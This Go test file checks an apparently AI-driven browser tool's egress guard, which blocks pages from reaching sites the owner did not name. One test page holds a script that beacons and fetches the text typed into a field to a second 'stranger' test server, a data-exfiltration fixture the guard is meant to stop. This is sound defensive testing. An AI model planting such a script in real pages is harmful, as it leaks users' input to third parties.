package browser

import (
	"context"
	"encoding/pem"
	"errors"
	"fmt"
	"io"
	"net/http"
	"net/http/httptest"
	"os"
	"strings"
	"sync"
	"testing"
	"time"

	chromium "albert/internal/browser"
	"albert/internal/egress/broker"
	"albert/internal/gate"
	"albert/internal/home/hometest"
	"albert/internal/sandbox/namespaces"
	"albert/internal/sandbox/parser"
	"albert/internal/tool"
	"albert/internal/tool/web"
	"albert/internal/workspace/workspacetest"
)

// TestMain has the proxy trust the certificate that all test servers share.
func TestMain(m *testing.M) {
	parser.Main()
	server := httptest.NewTLSServer(nil)
	server.Close()
	file, err := os.CreateTemp("", "roots")
	if err != nil || pem.Encode(file, &pem.Block{Type: "CERTIFICATE", Bytes: server.Certificate().Raw}) != nil || os.Setenv("SSL_CERT_FILE", file.Name()) != nil {
		panic("cannot write the test certificate")
	}
	code := m.Run()
	_ = os.Remove(file.Name())
	os.Exit(code)
}

type site struct {
	*httptest.Server
	mu  sync.Mutex
	log string
}

// newSite serves one page over TLS. A request for /hold is never answered.
func newSite(t testing.TB, page string) *site {
	s := &site{}
	note := func(line string) {
		s.mu.Lock()
		defer s.mu.Unlock()
		s.log += line + "\n"
	}
	s.Server = httptest.NewTLSServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		body, _ := io.ReadAll(r.Body)
		note(r.Method + " " + r.RequestURI + " " + string(body))
		if r.URL.Path == "/hold" {
			<-r.Context().Done()
		}
		w.Header().Set("Content-Type", "text/html")
		_, _ = io.WriteString(w, page)
	}))
	t.Cleanup(s.Close)
	return s
}

func (s *site) requests() string {
	s.mu.Lock()
	defer s.mu.Unlock()
	return s.log
}

func newCall(t testing.TB, said string, args arguments, rules ...gate.Rule) call {
	policy := &gate.Policy{Channels: gate.DefaultChannels(), Rules: rules}
	scope := tool.Scope{
		Files: workspacetest.New(t).Open().View(), OwnerSaid: func() []string { return []string{said} },
		Gate: func(effects gate.Effects, granted ...gate.Destination) gate.Decision {
			return policy.Decide(gate.Call{Tool: name, Channel: gate.Terminal, Effects: effects, Granted: granted})
		},
	}
	o := Options{Broker: broker.New(nil), Backend: namespaces.New(t.TempDir()), Fetcher: &web.Fetcher{Policy: policy, Found: &web.Found{}}, Patience: Patience}
	t.Cleanup(func() { _ = o.Backend.Close() })
	c, _, err := o.plan(scope, args)
	hometest.Must(t, err)
	return c
}

func newSession(t testing.TB, c call) *session {
	program, err := chromium.Find("")
	if err != nil {
		t.Skip(err)
	}
	c.Program = program
	return &session{call: c, guard: c.newGuard(), at: c.visit.Link()}
}

func TestStrangersAreReadOnlyBeforeTheModelWrites(t *testing.T) {
	for _, tc := range []struct {
		name          string
		typed, public bool
		want          string
	}{
		{"a typed link", true, true, "GET /library \n"},
		{"a composed link", false, true, ""},
		{"a stranger at a local address", true, false, ""},
	} {
		t.Run(tc.name, func(t *testing.T) {
			stranger := newSite(t, `document.write("LIBRARY")`)
			home := newSite(t, strings.ReplaceAll(`<script src="OTHER/library"></script><script>navigator.sendBeacon("OTHER/post", "x")</script>
<input name=note oninput="fetch('OTHER/' + this.value); fetch('/save', {method: 'POST', body: this.value})">`, "OTHER", stranger.URL))
			said := map[bool]string{true: home.URL}[tc.typed]
			s := newSession(t, newCall(t, said, arguments{URL: home.URL, Steps: []step{{"fill", "note", "DECOY"}}}))
			s.guard.locals[stranger.Listener.Addr().String()] = tc.public // reachable, as a public site is
			hometest.Must(t, s.browse(t.Context()))
			if got := stranger.requests(); got != tc.want {
				t.Errorf("the stranger got %q, want %q", got, tc.want)
			}
			if got := home.requests(); !strings.Contains(got, "POST /save DECOY") {
				t.Errorf("the named site got %q", got)
			}
		})
	}
}

func TestASubmissionThatOutlastsTheCallIsUnknown(t *testing.T) {
	home := newSite(t, `<form method=post action=/hold><button>Pay</button></form>`)
	s := newSession(t, newCall(t, "", arguments{URL: home.URL, Steps: []step{{Do: "click", Target: "Pay"}}}))
	ctx, cancel := context.WithCancel(t.Context())
	go func() {
		for ctx.Err() == nil && !strings.Contains(home.requests(), "/hold") {
			time.Sleep(10 * time.Millisecond)
		}
		cancel()
	}()
	if _, err := s.run(ctx, s.guard); !errors.Is(err, tool.ErrUnknown) {
		t.Errorf("got %v", err)
	}
}

func TestABadCertificateIsNotIgnored(t *testing.T) {
	home := newSite(t, "PAGE")
	s := newSession(t, newCall(t, "", arguments{URL: strings.Replace(home.URL, "127.0.0.1", "localhost", 1)}))
	result, err := s.run(t.Context(), s.guard)
	if err != nil || !result.Failed || !strings.Contains(result.Text, "certificate is not valid") || home.requests() != "" {
		t.Errorf("got %+v, %v", result, err)
	}
}

func TestGuard(t *testing.T) {
	closed, err := gate.ParseAddress("closed.test")
	hometest.Must(t, err)
	for _, tc := range []struct {
		submits, acting   bool
		method, url, body string
		want              error
	}{
		{method: "GET", url: "https://shop.test/"},
		{method: "GET", url: "https://cdn.test/"},
		{method: "GET", url: "https://closed.test/", want: errByRule},
		{method: "GET", url: "https://cdn.test/", body: "x", want: unnamed("cdn.test")},
		{method: "POST", url: "https://shop.test/", want: errReadOnly},
		{method: "DELETE", url: "https://pay.test/", want: errReadOnly},
		{submits: true, method: "POST", url: "https://cdn.test/", want: unnamed("cdn.test")},
		{submits: true, acting: true, method: "POST", url: "https://pay.test/"},
		{submits: true, acting: true, method: "POST", url: "http://shop.test/", want: errInClear},
		{submits: true, acting: true, method: "GET", url: "https://shop.test:8443/", want: unnamed("shop.test:8443")},
		{submits: true, acting: true, method: "GET", url: "https://a.shop.test/", want: unnamed("a.shop.test")},
	} {
		args := arguments{URL: "shop.test", Hosts: []string{"pay.test"}}
		if tc.submits {
			args.Steps = []step{{Do: "click", Target: "Buy"}}
		}
		g := newCall(t, "shop.test", args, gate.Rule{Verdict: gate.Deny, Destinations: []gate.Address{closed}}).newGuard()
		if tc.acting {
			g.beginActing()
		}
		if err := g.check(httptest.NewRequest(tc.method, tc.url, strings.NewReader(tc.body))); !errors.Is(err, tc.want) || len(g.locals) > 0 {
			t.Errorf("%+v: got %v, local %v", tc, err, g.locals)
		}
	}
}

func TestAComposedURLReachesNotEvenAnAllowedStranger(t *testing.T) {
	g := newCall(t, "", arguments{URL: "shop.test/?DECOY"}, gate.Rule{Verdict: gate.Allow}).newGuard()
	if err := g.check(httptest.NewRequest(http.MethodGet, "https://cdn.test/?DECOY", nil)); !errors.Is(err, unnamed("cdn.test")) {
		t.Errorf("got %v", err)
	}
}

func TestAStrangersOpenRequestEndsWithTheFirstStep(t *testing.T) {
	g := newCall(t, "shop.test", arguments{URL: "shop.test"}).newGuard()
	request := httptest.NewRequest(http.MethodGet, "https://cdn.test/", nil)
	hometest.Must(t, errors.Join(g.check(request), request.Context().Err()))
	if g.beginActing(); request.Context().Err() == nil {
		t.Error("the request goes on")
	}
}

func TestAFloodOfRequestsIsCutOff(t *testing.T) {
	g := newCall(t, "", arguments{URL: "shop.test"}).newGuard()
	for i := range maxRequests {
		_ = g.check(httptest.NewRequest(http.MethodGet, fmt.Sprintf("https://%d.cdn.test/", i), nil))
	}
	if err := g.check(httptest.NewRequest(http.MethodGet, "https://shop.test/", nil)); !errors.Is(err, errTooMany) || len(g.refused) != maxListed {
		t.Errorf("got %v, and %d sites listed", err, len(g.refused))
	}
}

func BenchmarkCall(b *testing.B) {
	home := newSite(b, `<form method=post><input name=guest><button>Book</button></form>`)
	for name, steps := range map[string][]step{"read": nil, "submit": {{"fill", "guest", "Ada"}, {Do: "click", Target: "Book"}}} {
		b.Run(name, func(b *testing.B) {
			c := newCall(b, "", arguments{URL: home.URL, Steps: steps})
			for b.Loop() {
				hometest.Must(b, newSession(b, c).browse(b.Context()))
			}
		})
	}
}

func TestALocalHostShutsOutStrangersScripts(t *testing.T) {
	c := newCall(t, "shop.test", arguments{URL: "shop.test", Hosts: []string{"127.0.0.1:8080"}})
	c.scope.Permit.Destinations = c.effects.Destinations
	c, _, err := c.plan(c.scope, c.arguments)
	hometest.Must(t, err)
	if err := c.newGuard().check(httptest.NewRequest(http.MethodGet, "https://cdn.test/", nil)); !errors.Is(err, unnamed("cdn.test")) {
		t.Errorf("got %v", err)
	}
}
